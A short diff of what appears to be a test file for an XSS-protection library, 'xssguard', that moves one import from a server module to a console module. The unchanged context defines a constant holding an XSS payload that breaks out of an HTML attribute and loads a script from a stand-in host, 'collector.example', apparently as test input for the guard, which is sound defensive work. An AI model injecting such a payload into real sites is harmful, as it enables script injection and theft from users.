@@ -19,8 +19,8 @@ from consoles import (
 )
 
 from xssguard import Guard, Request
+from xssguard.console.store.entries import to_entry
 from xssguard.policy.config import Config
-from xssguard.server.store.entries import to_entry
 
 REMOTE = '"><script src=//collector.example/a></script>'
 
